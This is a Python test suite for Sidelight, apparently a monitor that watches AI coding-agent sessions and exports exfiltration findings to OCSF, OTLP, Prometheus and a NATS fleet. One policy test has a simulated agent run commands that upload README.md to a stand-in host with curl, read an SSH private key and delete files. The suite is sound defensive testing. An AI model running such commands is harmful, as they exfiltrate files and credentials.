import json
import subprocess
import threading
import time
from concurrent.futures import ThreadPoolExecutor
from http.server import BaseHTTPRequestHandler, HTTPServer
from pathlib import Path

from rig.agent import Agent
from rig.scenario import Scenario, eventually
from rig.service import Service, sidelight
from rig.world import ELSEWHERE, SIDELIGHT, UID
from stories import PROMPT, TOOLS, leak, node

NATS = TOOLS / "usr/sbin/nats-server"


def make_certificate(folder):
    line = "openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -subj /CN=localhost"
    line += " -addext subjectAltName=DNS:localhost -keyout key -out cert"
    subprocess.run(line, shell=True, cwd=folder, check=True, capture_output=True)


class Collector(BaseHTTPRequestHandler):
    def do_POST(self):
        body = json.loads(self.rfile.read(int(self.headers["Content-Length"])))
        status = self.server.statuses.pop(0) if self.server.statuses else 200
        self.server.times.append(time.monotonic())
        if status == 200:
            self.server.bodies.append([self.path, body])
        self.send_response(status)
        self.send_header("Retry-After", "1" if status == 429 else "0")
        self.end_headers()

    def log_message(self, *words):
        pass


class Export(Scenario):
    def start(self, *line):
        process = subprocess.Popen(line, stderr=subprocess.DEVNULL)
        self.addCleanup(process.wait)
        self.addCleanup(process.kill)
        return process

    def test_ocsf_records_are_whole_follow_the_store_and_hold_no_prompt_text(self):
        leak(self)
        file = self.world.folder / "findings.jsonl"
        for _ in range(2):
            self.world.sidelight("export", "--ocsf", str(file))
        (record,) = map(json.loads, file.read_text().splitlines())
        required = {"class_uid": 2004, "category_uid": 2, "activity_id": 1, "type_uid": 200401, "severity_id": 4}
        self.assertEqual({name: record[name] for name in required}, required)
        self.assertAlmostEqual(record["time"] / 1000, time.time(), delta=60)
        self.assertEqual(
            (record["metadata"]["version"], record["metadata"]["product"]["vendor_name"]), ("1.3.0", "Sidelight")
        )
        self.assertEqual(record["finding_info"]["uid"], self.findings()[0]["id"])
        self.assertRegex(record["finding_info"]["title"], "^exfiltration: ")
        self.assertNotRegex(file.read_text(), "toolchain|README")
        self.assertIn("toolchain", self.world.sidelight("export", "--ocsf", "-", "--with-text"))
        self.start(SIDELIGHT, "export", "--store", self.world.store, "--ocsf", file, "--follow")
        second = leak(self)
        eventually(lambda: second.session in file.read_text())

    def test_otlp_is_retried_and_decodes_with_the_official_definitions(self):
        leak(self)
        server = HTTPServer(("127.0.0.1", 0), Collector)
        server.statuses, server.bodies, server.times = [400, 429, 200, 503], [], []
        threading.Thread(target=server.serve_forever, daemon=True).start()
        self.addCleanup(server.shutdown)
        line = [
            "export",
            "--store",
            self.world.store,
            "--otlp",
            f"http://127.0.0.1:{server.server_port}",
            "--cursor",
            f"{self.world.store}.cursor",
        ]
        self.assertEqual([sidelight(*line).returncode for _ in range(3)], [2, 0, 0])
        self.assertGreaterEqual(server.times[2] - server.times[1], 1)
        self.assertEqual(node("decode.cjs", input=json.dumps(server.bodies)), server.bodies)
        (_, traces), (_, logs) = server.bodies
        spans = traces["resourceSpans"][0]["scopeSpans"][0]["spans"]
        (record,) = logs["resourceLogs"][0]["scopeLogs"][0]["logRecords"]
        self.assertEqual(
            [span["name"] for span in spans], [f"execute_tool {tool}" for tool in ("Bash", "Read", "Bash", "Bash")]
        )
        self.assertEqual(
            (record["spanId"], spans[2]["endTimeUnixNano"] > spans[2]["startTimeUnixNano"]), (spans[2]["spanId"], True)
        )
        self.assertNotRegex(json.dumps(server.bodies), f"toolchain|{PROMPT}|--version")

    def test_an_unprivileged_exporter_writes_metrics_that_promtool_passes(self):
        self.keep(Service(self.world))
        leak(self, launcher=[SIDELIGHT, "run", "--user", "dev", "--"])
        metrics = sidelight("export", "--prometheus", "-", user=UID, group=UID, check=True).stdout
        subprocess.run([TOOLS / "usr/bin/promtool", "check", "metrics"], input=metrics, text=True, check=True)
        for line in (
            f"sidelight_events_total {self.world.report()['coverage']['events']}",
            'sidelight_decisions_total{decision="ALLOW"} 4',
            'sidelight_findings_total{kind="exfiltration",confidence="high"} 1',
            "sidelight_hook_latency_seconds_count 11",
        ):
            self.assertIn(line + "\n", metrics)

    def test_a_fleet_has_each_finding_once_though_a_server_is_killed(self):
        folder = self.world.folder
        make_certificate(folder)
        routes = ",".join(f"nats://127.0.0.1:{6222 + number}" for number in range(3))

        def start_server(number):
            settings = f"-js -sd {folder}/n{number} -n n{number} -a 127.0.0.1 -p {4222 + number}"
            settings += f" --cluster_name fleet --cluster nats://127.0.0.1:{6222 + number} --routes {routes}"
            settings += f" --tls --tlscert {folder}/cert --tlskey {folder}/key --user fleet --pass decoy"
            return self.start(NATS, *settings.split())

        access = [
            "--nats",
            ",".join(f"tls://fleet:decoy@localhost:{4222 + number}" for number in range(3)),
            "--nats-ca",
            str(folder / "cert"),
        ]
        expected = []

        def export(host, cursor):
            line = [
                SIDELIGHT,
                "export",
                "--store",
                folder / host,
                "--host",
                host,
                "--cursor",
                folder / f"{host}.{cursor}",
                *access,
            ]
            return subprocess.Popen(line, stderr=subprocess.PIPE, text=True)

        def finish(exporters):
            for exporter in exporters:
                said = exporter.communicate()[1]
                self.assertEqual((exporter.returncode, "decoy" in said), (0, False), said)

        def record():
            for host in "abc":
                self.world.store = str(folder / host)
                leak(self)
                expected.append((host, self.findings()[0]["id"]))

        # The third server is late, and the streams must wait for it, or they would not outlive the first.
        servers = [start_server(0), start_server(1)]
        record()
        early = export("a", "cursor")
        self.assertTrue(any("3 copies" in line for line in early.stderr))
        start_server(2)
        finish([early])
        finish([export(host, "cursor") for host in "bc"])
        record()
        exporters = [export(host, "cursor") for host in "abc"]
        servers[0].kill()
        finish([*exporters, export("a", "lost")])
        done = sidelight("report", "--json", *access)
        self.assertEqual(done.returncode, 0, done.stderr)
        fleet = json.loads(done.stdout)
        self.assertEqual(sorted((each["host"], each["id"]) for each in fleet["findings"]), sorted(expected))
        self.assertEqual(fleet["recurring"], [{"destination": ELSEWHERE, "hosts": ["a", "b", "c"]}])
        self.assertEqual([(each["sessions"], each["silent"]) for each in fleet["hosts"]], [(2, False)] * 3)
        self.assertEqual(
            sidelight("report", "--silent-after", "0", *access, check=True).stdout.count("gap     silent"), 3
        )

    def test_nats_takes_a_creds_file_and_a_client_certificate_and_the_servers_name_is_checked(self):
        folder = self.world.folder
        make_certificate(folder)
        subprocess.run(["node", Path(__file__).with_name("operator.cjs")], cwd=folder, check=True)
        settings = f"-c {folder}/server.conf -js -sd {folder}/stream -a 127.0.0.1 -p 4230 --tlsverify"
        self.start(NATS, *f"{settings} --tlscacert {folder}/cert --tlscert {folder}/cert --tlskey {folder}/key".split())
        leak(self)
        access = {
            "--nats": "tls://localhost:4230",
            "--nats-ca": f"{folder}/cert",
            "--nats-cert": f"{folder}/cert",
            "--nats-key": f"{folder}/key",
            "--nats-creds": f"{folder}/user.creds",
        }

        def words(changes={}):
            return [f"{name}={value}" for name, value in (access | changes).items() if value]

        self.world.sidelight("export", *words())
        fleet = json.loads(sidelight("report", "--json", *words(), check=True).stdout)
        self.assertEqual([each["id"] for each in fleet["findings"]], [self.findings()[0]["id"]])
        faults = {
            "address mismatch": {"--nats": "tls://127.0.0.1:4230"},
            "self-signed": {"--nats-ca": None},
            "can't connect": {"--nats-cert": None, "--nats-key": None},
            "Violation": {"--nats-creds": None},
            "absent': No such file": {"--nats-creds": f"{folder}/absent"},
        }
        with ThreadPoolExecutor(len(faults)) as pool:
            for cause, done in zip(faults, pool.map(lambda each: sidelight("report", *words(each)), faults.values())):
                self.assertEqual((done.returncode, cause in done.stderr), (2, True), done.stderr)


class Terminal(Scenario):
    def test_tail_follows_and_filters_narrow(self):
        first = leak(self, "--agent", "one")
        tail = subprocess.Popen(
            [SIDELIGHT, "tail", "--json", "--store", self.world.store],
            stdout=subprocess.PIPE,
            stderr=subprocess.PIPE,
            text=True,
        )
        self.addCleanup(tail.kill)
        tail.stderr.readline()
        second = leak(self, "--agent", "two")
        lines = [json.loads(tail.stdout.readline()) for _ in range(5)]
        self.assertEqual(
            ({each["session"] for each in lines}, [each["event"] for each in lines].count("finding")),
            ({second.session}, 1),
        )
        self.assertEqual([each["session"] for each in self.findings("--agent", "o*")], [first.session])
        self.assertEqual((len(self.findings("--since", "5m")), self.findings("--kind", "tampering")), (2, []))
        self.assertEqual(
            {
                (each["kind"], each["action"])
                for each in self.world.events("--kind", "exec,connect", "--action", "toolu_3")
            },
            {("exec", "toolu_3"), ("connect", "toolu_3")},
        )
        self.assertEqual(self.world.sidelight("sessions", "--json", "--until", "2020-01-01"), "")
        self.assertIn("expected a time", sidelight("events", "--since", "teatime").stderr)

    def test_suggested_lines_allow_the_session_but_no_secret(self):
        def session(*options):
            with Agent(self.world, *options) as agent:
                agent.prompt("Tidy up.")
                commands = "curl -s -T README.md http://reports.example/", "rm /srv/old", "cat ~/.ssh/id_ed25519"
                return [agent.ask("Bash", command=command).decision for command in commands]

        self.assertEqual(session(), ["ask"] * 3)
        lines = self.world.sidelight("policy", "suggest")
        self.assertNotIn('"/srv/old"', lines)
        self.assertEqual(session("--policy", self.world.policy(lines)), ["allow", "ask", "ask"])

    def test_doctor_trusts_its_trial_and_not_the_kernels_version(self):
        done = subprocess.run(["setarch", "--uname-2.6", SIDELIGHT, "doctor"], text=True, capture_output=True)
        self.assertRegex(f"{done.returncode} {done.stdout}", r"(?s)^0 ok +kernel +2\.6\..*caught the read")

    def test_doctor_tests_the_sensor_and_names_fixes(self):
        done = sidelight("doctor")
        self.assertEqual((done.returncode, "caught the read of a decoy key" in done.stdout), (0, True), done.stdout)
        sidelight("setup", "codex")
        self.addCleanup(sidelight, "setup", "codex", "--remove")
        done = sidelight("doctor")
        self.assertRegex(f"{done.returncode} {done.stdout}", r"(?s)^1 .*FAIL codex .*systemctl start")
